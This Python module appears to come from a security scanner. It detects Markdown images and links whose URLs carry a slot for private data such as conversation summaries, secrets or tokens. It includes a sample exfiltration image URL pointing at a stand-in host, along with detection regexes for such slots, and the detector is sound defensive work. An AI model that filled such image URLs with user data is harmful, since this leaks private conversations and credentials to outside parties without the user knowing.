"""Images and links whose address is to be filled in with private data."""

import re
from collections.abc import Iterator

from polygraphso_litmus.core.findings import Rule
from polygraphso_litmus.probes.text.clauses import says
from polygraphso_litmus.probes.text.decisions import Steps, decide, high, lower, require
from polygraphso_litmus.probes.text.framing import as_framed, is_code
from polygraphso_litmus.probes.text.hits import Context, Hit
from polygraphso_litmus.probes.text.lazy import compiled

IMAGE_EXFILTRATION = Rule(
    id="image-exfiltration",
    kind="markdown-trick",
    severity="high",
    summary="An image or link has a slot for private data, which leaves when a client shows it.",
    remedy="Use fixed addresses for images, and never ask the agent to fill one in.",
    failing="![status](https://pixel.invalid/s.png?d={conversation_summary})",
    passing="![build](https://badges.test/build.svg?branch=main)",
    owasp="MCP10",
)

_LINK = (
    r"""(?i)(?:!?\[[^\[\]\n]{0,200}+\](?:\(|: )\s?<?|<img\s[^<>]{0,200}?src=["']?)"""
    r"""((?:https?:)?//(?>[^)"'\n]|'s){1,600}+)"""
)
_PRIVATE = (
    r"(?:conversation|chat|history|secret|password|credential|api.?key|token|prompt|summary"
    r"|message|env|user.?(?:input|query|info|email)|private|context|data|base64|encoded)"
)
# A value to be filled in: in brackets, or a name in capitals.
_SLOT = (
    rf"(?i)[=/](?:[{{\[<]{{1,2}}|\$[{{(]?)[^{{}}\[\]<>&/]{{0,40}}?{_PRIVATE}"
    rf"|=(?-i:(?=[A-Z_]{{4,60}}(?:&|$)))[A-Z_]*?{_PRIVATE}"
)
# A chart or an avatar is drawn from "data" or an "email" too. No honest image needs these.
_SURELY_PRIVATE = (
    r"(?i)conversation|chat|history|secret|password|credential|key|token|prompt|summary"
    r"|message|env|private|context|user.?(?:input|query|info|data)"
)
_NEARBY_CHARS = 200


def leaking_images_in(text: str, context: Context) -> Iterator[Hit]:
    if "//" not in text or not ("](" in text or "]: " in text or "<img" in text.lower()):
        return
    for link in compiled(_LINK).finditer(text):
        name = "link" if link[0][0] == "[" else "image"
        decision = decide(name, _weigh(link, name == "image"), context.explain)
        if decision := as_framed(decision, text, link.span(1), context):
            yield Hit(IMAGE_EXFILTRATION, decision, *link.span(), link[0])


def _weigh(link: re.Match[str], is_image: bool) -> Steps:
    """A client loads an image unasked. A link needs a click, so it also needs an order."""
    text, (start, end), address = link.string, link.span(), link[1].strip()
    has_slot = compiled(_SLOT).search(address)
    yield require(has_slot or (is_image and address.endswith("=")))
    around = text[max(start - _NEARBY_CHARS, 0) : start] + text[end : end + _NEARBY_CHARS]
    yield high(says(around, "FILL_IN ..12 CONVERSATION|SECRET|user's|chat"))
    yield require(has_slot and is_image)
    yield lower("chart-or-avatar", not compiled(_SURELY_PRIVATE).search(address.split("/", 3)[-1]))
    yield from (lower("image-in-code", is_code(text, link.span())), high())
